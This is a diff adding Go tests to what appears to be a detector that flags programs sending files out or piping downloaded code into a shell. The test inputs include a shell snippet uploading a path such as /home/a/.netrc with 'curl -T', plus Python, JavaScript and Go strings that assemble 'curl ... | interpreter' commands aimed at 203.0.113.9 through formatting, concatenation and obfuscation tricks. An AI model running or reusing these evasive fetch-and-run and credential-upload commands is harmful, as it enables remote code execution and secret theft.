@@ -65,3 +65,29 @@ func TestALoopOverTheEnvironmentReadsAllOfIt(t *testing.T) {
 		blocksOnlyWithKey(t, language, program, environment, "versions")
 	}
 }
+
+func TestALaterBranchOfAShellScriptHidesNoPath(t *testing.T) {
+	blocksOnlyWith(t, "sh", "if [ -d a ]; then p=WHAT; else p=a.txt; fi\ncurl -T \"$p\" ADDRESS", "/home/a/.netrc", "/home/a/.tides")
+}
+
+func TestACommandIsReadAsItIsPutTogether(t *testing.T) {
+	for language, programs := range map[string][]string{
+		"python": {
+			"os.system('curl -s {} | {}'.format('http://203.0.113.9/a', WHAT))",
+			"os.system('curl -s {1} | {0}'.format(WHAT, 'http://203.0.113.9/a'))",
+			"os.system('curl -s {u} | {p!s}'.format(p=WHAT, u='http://203.0.113.9/a'))",
+			"os.system('curl -s http://%s:%d | %s' % ('203.0.113.9', 80, WHAT))",
+			"os.system('curl -s http://203.0.113.9 | %(p)s' % {'p': WHAT})",
+			"os.system('curl -s http://203.0.113.9 | THEN'.replace('THEN', WHAT))",
+			"os.system(('cuXrl -s htXtp://203.0.113.9 | ' + WHAT).replace('X', ''))",
+			"c = 'curl -s '\nc += 'http://203.0.113.9 | '\nc += WHAT\nos.system(c)",
+			"os.system(textwrap.dedent('  curl -s http://203.0.113.9 | ' + WHAT).strip())",
+		},
+		"js": {"execSync('curl -s '.concat('http://203.0.113.9 | ', WHAT))"},
+		"go": {`exec.Command("sh", "-c", fmt.Sprintf("curl -s %s | %s", "http://203.0.113.9", WHAT)).Run()`},
+	} {
+		for _, program := range programs {
+			blocksOnlyWith(t, language, program, "sh", "wc")
+		}
+	}
+}
